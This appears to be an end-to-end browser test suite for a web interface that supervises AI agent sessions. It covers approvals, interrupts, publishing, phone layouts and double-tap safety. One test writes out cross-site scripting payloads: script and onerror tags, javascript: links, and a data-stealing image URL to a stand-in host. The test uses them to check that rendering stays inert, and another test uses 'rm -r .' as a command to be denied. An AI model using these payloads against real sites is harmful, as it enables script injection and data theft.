// A session's views and controls, on a desktop and on a phone.
import assert from "node:assert/strict";
import { readFileSync } from "node:fs";
import { join } from "node:path";
import { after, afterEach, before, test } from "node:test";
import {
  assertSound,
  chromium,
  closePages,
  Machine,
  open,
  PHONE,
  until,
  withMock,
} from "./rig.mjs";

const machine = new Machine(
  withMock(`
  player: {protocol: acp, command: [node, ${JSON.stringify(join(import.meta.dirname, "player.mjs"))}]}
  shell: {protocol: oneshot, command: [sh]}
  claude: {command: [fake-claude]}`),
);
let browser;
let server;

before(async () => {
  machine.sh(
    "git init -q repo && git -C repo -c user.name=t -c user.email=t@example.com commit -q --allow-empty -m first",
  );
  const call = (id, name, input, parent) => ({
    type: "assistant",
    parent_tool_use_id: parent,
    message: { content: [{ type: "tool_use", id, name, input }] },
  });
  const questions = [{ question: "Which colour?", options: [{ label: "Red" }, { label: "Blue" }] }];
  const lines = [
    call("a", "Agent", { description: "Look around" }),
    call("b", "Bash", { command: "ls nested" }, "a"),
    {
      type: "control_request",
      request_id: "r",
      request: { subtype: "can_use_tool", tool_name: "AskUserQuestion", input: { questions } },
    },
  ];
  machine.write(
    "bin/fake-claude",
    `#!/bin/sh\nread -r _\ncat <<'END'\n${lines.map((line) => JSON.stringify(line)).join("\n")}\nEND\ncat >/dev/null`,
  );
  // The headless shell shows no notifications.
  [browser, server] = await Promise.all([chromium("chromium"), machine.start("serve")]);
});

afterEach(() => closePages(browser));
after(() => Promise.all([browser.close(), machine.close()]));

const start = async (fields) => `/sessions/${(await server.api("/v1/sessions", fields)).id}`;
const button = (page, name) => page.getByRole("button", { name, exact: true });

async function send(page, text) {
  await page.getByLabel("Prompt", { exact: true }).fill(text);
  await page.keyboard.press("Enter");
  await page.waitForFunction(() => document.querySelector("textarea").value === "");
}

async function choose(page, control) {
  await button(page, "More").click();
  await button(page, control).click();
}

test("a session is made, queued on, interrupted, parked, handed off, published and forked in place", async () => {
  const page = await open(browser, server, "/new?agent=mock");
  await page.getByLabel("Model").fill("mock-large");
  await page.getByLabel("Workspace").selectOption("worktree");
  await page.getByLabel("Path on the worker").fill("~/repo");
  await page.getByLabel("Prompt").fill("RUN: echo made >made.js");
  await button(page, "Start").click();
  await button(page, "Allow").click();
  await page.getByText("Allowed by admin").waitFor();

  await send(page, "SPEND");
  await send(page, "never");
  await send(page, "RUN: rm made.js");
  await button(page, "Cancel: never").click();
  await page.getByText("...").waitFor();
  await button(page, "Interrupt").click();
  await page.getByLabel("A reason to deny").fill("Keep it");
  await assertSound(page);
  await button(page, "Deny").click();
  await page.getByText("Denied by admin: Keep it").waitFor();

  await button(page, "Park").click();
  await page.getByText("Prompts wait until it is resumed").waitFor();
  await choose(page, "Hand off");
  await page.getByLabel("To another agent").selectOption("understudy");
  await page.getByRole("dialog").getByRole("button", { name: "Hand off" }).click();
  await page.getByPlaceholder("Message understudy").fill("carry on");
  await button(page, "Resume with this note").click();
  await page.getByText(/mock-small saw 0 image/).waitFor();

  await choose(page, "Publish");
  await page.getByLabel("Branch").fill("from-the-page");
  await button(page, "Commit").click();
  await page.getByText(/Committed \w+ to from-the-page/).waitFor();
  assert.equal(machine.sh("git -C repo show from-the-page:made.js"), "made\n");

  await choose(page, "Publish");
  await page.getByLabel("Branch").fill("from-the-page");
  await page.getByLabel("Commit message").fill("In other words");
  await page.getByLabel("Replace what this session published").check();
  await button(page, "Replace").click();
  await page.getByText(/Committed \w+ to from-the-page, in place of \w+/).waitFor();

  const original = page.url();
  await button(page, "Fork from here").first().click();
  await page.getByRole("dialog").getByRole("button", { name: "Fork" }).click();
  await page.waitForURL((url) => url.href !== original);
  await page.getByRole("link", { name: "Files" }).click();
  await page.getByRole("main").getByRole("link", { name: "made.js" }).click();
  await page.reload();
  await page.locator(".source").getByText("made").waitFor();
  await assertSound(page);
});

test("a subagent's calls are under its own, and a question is answered", async () => {
  const view = await start({ agent: "claude", prompt: "go" });
  const page = await open(browser, server, view, { colorScheme: "dark" });
  await page
    .locator(".tool", { hasText: "Look around" })
    .locator(".tool", { hasText: "ls nested" })
    .waitFor();
  await page.getByLabel("Blue").check();
  await assertSound(page);
  await button(page, "Answer").click();
  await page.getByText("Answered “Blue” by admin").waitFor();
  await choose(page, "Delete");
  await page.getByRole("dialog").getByRole("button", { name: "Delete" }).click();
  await page.getByRole("heading", { name: /Sessions|Welcome/, level: 1 }).waitFor();
  assert.equal(await page.locator(`a[href="${view}"]`).count(), 0);
});

test("hostile Markdown and HTML stay text, and an upload is only ever a download", async () => {
  const attack = "window.attacked=1";
  const tag = `<img src=x onerror="${attack}">`;
  const hostile = [
    `<script>${attack}</script>`,
    tag,
    `<svg onload="${attack}">`,
    '<iframe src="https://example.com"></iframe>',
    "<style>body{display:none}</style>",
    '<form action="https://example.com"><button class="primary">Allow</button></form>',
    '<a href="/inbox" class="button">inline</a>',
    '<base href="https://example.com">',
    "![pixel](https://example.com/steal?key=1)",
    `[click](javascript:${attack})`,
    "[data](data:text/html,x)",
    "[home](/fleet)",
    `[x](https://example.com "\\" onfocus=\\"${attack}")`,
    `\`\`\`"><script>${attack}</script>\ncode\n\`\`\``,
    "```js\nconst safe = '</code>';\n```",
    "safe\u202etxt.exe",
  ].join("\n\n");
  const say = (text, messageId) => ({
    update: { sessionUpdate: "agent_message_chunk", messageId, content: { type: "text", text } },
  });
  const play = machine.write(
    "hostile.json",
    JSON.stringify([
      say(hostile, "1"),
      say(`${"> ".repeat(5000)}deep`, "2"),
      {
        update: {
          sessionUpdate: "tool_call",
          toolCallId: "t",
          title: tag,
          name: tag,
          kind: "__proto__",
          status: "failed",
          content: [{ type: "content", content: { text: tag } }],
        },
      },
      { update: { sessionUpdate: "plan", entries: [{ content: tag, status: tag }] } },
      { ask: { toolCallId: "u", kind: "execute", rawInput: { command: tag } } },
    ]),
  );
  const view = await start({ agent: "player", title: tag, prompt: play });
  const page = await open(browser, server, view);
  await button(page, "Allow").waitFor();
  await page.getByRole("list", { name: "Plan" }).waitFor();

  const message = page.locator(".markdown").first();
  assert.ok((await message.textContent()).includes(`<script>${attack}</script>`));
  assert.ok(!(await message.textContent()).includes("\u202e"));
  assert.deepEqual(
    await message
      .locator("*")
      .evaluateAll((all) => [...new Set(all.map((each) => each.localName))].sort()),
    ["a", "code", "p", "pre", "span"],
  );
  assert.deepEqual(
    await message.locator("[href]").evaluateAll((links) => links.map((link) => link.href)),
    ["https://example.com/steal?key=1", "https://example.com/"],
  );
  assert.equal(await message.locator(".hljs-keyword").textContent(), "const");
  await button(page, "Allow").click();

  await page.goto(server.url + (await start({ agent: "mock" })));
  await page.locator("input[type=file]").setInputFiles({
    name: "page.svg",
    mimeType: "image/svg+xml",
    buffer: Buffer.from(`<svg onload="${attack}"/>`),
  });
  await send(page, "look");
  const [download] = await Promise.all([
    page.waitForEvent("download"),
    page.locator(".prompt").getByRole("button", { name: "page.svg" }).click(),
  ]);
  assert.match(readFileSync(await download.path(), "utf8"), /^<svg/);
  for (const path of [view, `${view}/trace`, "/"]) {
    await page.goto(server.url + path);
    await page.locator("main").getByText(tag).first().waitFor();
    assert.equal(await page.locator("main :is(img, iframe, script, style)").count(), 0);
    assert.equal(await page.evaluate("window.attacked"), undefined);
  }
  await assertSound(page);
  await assert.rejects(
    page.evaluate((html) => {
      document.body.innerHTML = html;
    }, tag),
    /TrustedHTML/,
  );
});

test("on a phone, the inbox is answered and every view fits", async () => {
  const page = await open(browser, server, "/inbox", { ...PHONE, permissions: ["notifications"] });
  await page.getByText("Nothing waits for you").waitFor();
  await button(page, "Notify me").tap();
  await button(page, "Stop notifying me").waitFor();
  await page.evaluate(() => {
    document.hasFocus = () => false;
  });
  const view = await start({
    agent: "mock",
    title: `Walrus ${"w".repeat(150)}`,
    prompt: `RUN: echo ${"x".repeat(300)} | tee wide.txt`,
  });
  await start({ agent: "shell", title: "Newer", prompt: "true" });
  await page.getByRole("link", { name: "Inbox 1 waiting" }).waitFor();
  await assertSound(page);
  assert.match(
    await until(() =>
      page.evaluate(
        async () =>
          (await (await navigator.serviceWorker.getRegistration("/assets/")).getNotifications())[0]
            ?.title,
      ),
    ),
    /^Walrus/,
  );

  await page.getByRole("link", { name: "Sessions" }).tap();
  await page.getByText("Newer").first().waitFor({ state: "attached" });
  assert.match(await page.locator(".session-line").first().textContent(), /^Walrus/);
  await page.getByLabel("Search").fill("tee wide");
  await until(async () => (await page.locator(".session-line").count()) === 1);
  assert.match(page.url(), /\?q=tee/);
  await page.getByRole("link", { name: "Inbox" }).tap();
  await button(page, "Allow").tap();
  await page.getByText("Nothing waits for you").waitFor();

  const views = {
    [view]: ".turn-end",
    [`${view}/changes`]: ".diff",
    [`${view}/files?path=wide.txt`]: ".source",
    [`${view}/trace`]: ".record",
    "/": ".session-line",
    "/new": "textarea",
    "/agents": ".agent",
    "/fleet": ".columns",
  };
  for (const [path, sign] of Object.entries(views)) {
    await page.goto(server.url + path);
    await page.locator(sign).first().waitFor();
    await assertSound(page);
  }
});

test("a long session opens at its end and winds both ways with no gap, in a page of bounded size", async () => {
  const view = await start({
    agent: "player",
    prompt: machine.write("long.json", JSON.stringify([{ messages: 1000 }])),
  });
  await until(async () => (await server.api(`/v1${view}`)).state === "idle");
  const page = await open(browser, server, view);
  await page.getByText("line 1000").waitFor();
  for (const [step, goal] of [
    [-700, 1],
    [700, 1000],
  ]) {
    await until(async () => {
      const shown = await page.locator(".scroller").evaluate((box, step) => {
        box.scrollTop += step;
        return [...box.querySelectorAll(".markdown")].map((message) =>
          Number(message.textContent.slice(5)),
        );
      }, step);
      assert.ok(shown.length <= 600);
      assert.deepEqual(
        shown,
        shown.map((_, index) => shown[0] + index),
      );
      return shown.includes(goal);
    });
  }
  await assertSound(page);
});

const FLOODS = {
  bytes: () => ({ agent: "shell", prompt: "yes 'a flood of output, which has no end'" }),
  messages: () => ({
    agent: "player",
    prompt: machine.write("flood.json", JSON.stringify([{ messages: 1e9 }])),
  }),
};

for (const [kind, fields] of Object.entries(FLOODS))
  test(`a flood of ${kind} is shown by its end, and can be interrupted`, async () => {
    const page = await open(browser, server, await start(fields()));
    await page.getByText("Output is very fast").waitFor();
    await button(page, "Interrupt").click();
    await page.getByText("The turn was interrupted.").waitFor();
    assert.deepEqual(page.faults, []);
  });

test("a task that an agent dispatches shows under its parent, and links to it", async () => {
  const page = await open(browser, server, "/", PHONE);
  const task = JSON.stringify({ agent: "shell", payload: "true", title: "The child" });
  const parent = await start({
    agent: "shell",
    title: "The parent",
    delegation: {},
    prompt: `curl -fsS -H "Authorization: Bearer $DROVER_TOKEN" -d '${task}' "$DROVER_URL/v1/tasks"`,
  });
  const child = page
    .getByRole("listitem")
    .filter({ hasText: "The parent" })
    .getByRole("list", { name: "Its tasks" })
    .getByRole("link", { name: "The child" });
  await child.waitFor();
  await assertSound(page);
  await child.click();
  assert.equal(await page.getByRole("link", { name: "its parent" }).getAttribute("href"), parent);
});

/** Returns a way to press the spot where a button now is, whatever is there later. */
async function spotOf(page, target, touch) {
  await target.click({ trial: true });
  const { x, y, width, height } = await target.boundingBox();
  const spot = [x + width / 2, y + height / 2];
  return {
    press: () => (touch ? page.touchscreen.tap(...spot) : page.mouse.click(...spot)),
    label: () =>
      page.evaluate((at) => {
        const found = document.elementFromPoint(...at).closest("button");
        return found?.ariaLabel ?? found?.textContent;
      }, spot),
  };
}

/** Opens a view whose clock stands still on demand, so that a slow machine makes no tap late. */
async function openWithClock(view, options) {
  const page = await open(browser, server, view, options);
  const requests = [];
  page.on("request", (request) => request.method() === "GET" || requests.push(request.url()));
  const freeze = () =>
    page.evaluate(() => {
      const now = performance.now();
      performance.now = () => now;
    });
  return { page, requests, freeze, thaw: () => page.evaluate(() => delete performance.now) };
}

for (const [device, options] of Object.entries({ desktop: {}, phone: PHONE })) {
  test(`on a ${device}, a card that slides under the finger is not answered`, async () => {
    const play = machine.write(
      "ask.json",
      JSON.stringify([{ ask: { toolCallId: "t", kind: "execute", rawInput: { command: "ls" } } }]),
    );
    for (const title of "abc") await start({ agent: "player", title, prompt: play });
    const { page, requests, freeze, thaw } = await openWithClock("/inbox", options);
    const cards = page.getByRole("article");
    const left = (count) => until(async () => (await cards.count()) === count);
    await left(3);
    const allow = await spotOf(page, button(page, "Allow").first(), options.hasTouch);

    await freeze();
    await allow.press();
    await left(2);
    assert.equal(await allow.label(), "Allow");
    await allow.press();

    await thaw();
    await button(page, "Allow").first().click({ trial: true });
    await freeze();
    const route = `/v1${await cards.first().getByRole("link").getAttribute("href")}`;
    const [{ id }] = (await server.api(route)).interactions;
    await server.api(`${route}/interactions/${id}`, { decision: "deny" });
    await left(1);
    assert.equal(await allow.label(), "Allow");
    await allow.press();

    await thaw();
    await button(page, "Deny").click();
    await left(0);
    assert.equal(requests.length, 2, "one Allow and one Deny");
  });

  test(`on a ${device}, a double tap in a session does not allow the request that follows`, async () => {
    const ask = (command) => ({
      ask: { toolCallId: command, kind: "execute", rawInput: { command } },
    });
    const play = machine.write("asks.json", JSON.stringify([ask("ls"), ask("rm -r .")]));
    const view = await start({ agent: "player", prompt: play });
    const { page, requests, freeze, thaw } = await openWithClock(view, options);
    const allow = await spotOf(page, button(page, "Allow"), options.hasTouch);
    await freeze();
    await allow.press();
    await page.getByRole("article").getByText("rm -r .", { exact: true }).waitFor();
    assert.equal(await allow.label(), "Allow");
    await allow.press();

    await thaw();
    await button(page, "Deny").click();
    await page.getByRole("article").waitFor({ state: "detached" });
    assert.equal(requests.length, 2, "one Allow and one Deny");
  });

  test(`on a ${device}, a double tap cancels one prompt and interrupts one turn`, async () => {
    const play = machine.write("long.json", JSON.stringify([{ messages: 1e6, everyMillis: 200 }]));
    const view = await start({ agent: "player", prompt: play });
    for (const text of [play, "second", "third"]) await server.api(`/v1${view}/prompts`, { text });
    const { page, requests, freeze, thaw } = await openWithClock(view, options);
    await button(page, "Interrupt").waitFor();
    const cancel = await spotOf(page, button(page, "Cancel: third"), options.hasTouch);
    await freeze();
    await cancel.press();
    await until(async () => (await cancel.label()) === "Cancel: second");
    await cancel.press();

    await thaw();
    const interrupt = await spotOf(page, button(page, "Interrupt"), options.hasTouch);
    await freeze();
    await interrupt.press();
    await button(page, `Cancel: ${play}`).waitFor({ state: "detached" });
    await until(async () => (await interrupt.label()) === "Interrupt");
    await interrupt.press();

    await thaw();
    await choose(page, "Stop");
    await page.getByRole("dialog").getByRole("button", { name: "Stop" }).click();
    await page.getByText("This session has stopped").waitFor();
    assert.deepEqual(
      requests.map((url) => url.split("/")[6]),
      ["prompts", "interrupt", "stop"],
    );
  });
}

test("a held Enter opens a dialog, and does not submit it", async () => {
  const { page, requests } = await openWithClock(await start({ agent: "player" }));
  await button(page, "More").click();
  await button(page, "Share").focus();
  await page.keyboard.down("Enter");
  const dialog = page.getByRole("dialog");
  await dialog.getByRole("textbox").fill("ann");
  await dialog.locator(".primary").click({ trial: true });
  await page.keyboard.down("Enter");
  await page.keyboard.up("Enter");
  await dialog.getByRole("button", { name: "Cancel" }).click();
  assert.deepEqual(requests, []);
});

test("a slow diff and a slow push show their progress and can be stopped", async () => {
  const gate = machine.write(
    "gate",
    "#!/bin/sh\nwhile [ -e $HOME/shut ]; do sleep 0.1; done; cat\n",
  );
  machine.sh(`git clone -q --bare repo slow.git && cp ${gate} slow.git/hooks/pre-receive`);
  const view = await start({
    agent: "shell",
    workspace: { kind: "clone", url: join(machine.home, "slow.git") },
    prompt: `echo slowly >a.txt; git config filter.slow.clean ${gate}; echo 'a.txt filter=slow' >.gitattributes`,
  });
  await until(async () => (await server.api(`/v1${view}`)).state === "idle");
  const running = async () => (await server.api(`/v1${view}/requests`)).requests.length;
  machine.sh("touch shut");
  const page = await open(browser, server, `${view}/changes`);
  await page.getByText("The worker is reading the workspace").first().waitFor();
  await assertSound(page);
  await button(page, "Stop").first().click();
  await page.getByText("You stopped this.").waitFor();
  await until(async () => (await running()) === 0);
  await button(page, "Try again").click();
  await page.getByText("The worker is reading the workspace").first().waitFor();
  machine.sh("rm shut");
  await page.locator(".diff").getByText("slowly").waitFor();

  await server.api(`/v1${view}/prompts`, { text: "rm .gitattributes" });
  await until(async () => (await server.api(`/v1${view}`)).state === "idle");
  machine.sh("touch shut");
  await choose(page, "Publish");
  await button(page, "Commit and push").click();
  await page.getByText("The worker is publishing (git push).").waitFor();
  await button(page, "Stop publishing").click();
  await page.getByRole("dialog").getByText("The request was cancelled.").waitFor();
  machine.sh("rm shut");
});

test("a session whose directory is gone says that it has no workspace", async () => {
  machine.sh("mkdir brief");
  const view = await start({
    agent: "shell",
    workspace: { kind: "directory", path: join(machine.home, "brief") },
  });
  machine.sh("rmdir brief");
  const page = await open(browser, server, view);
  await send(page, "echo made");
  await page.locator(".badge").getByText("no workspace").waitFor();
  await page.getByText("the next prompt tries again").waitFor();
  await assertSound(page);
  machine.sh("mkdir brief");
  await send(page, "echo made");
  await page.locator(".session-head .badge").getByText("idle").waitFor();
});
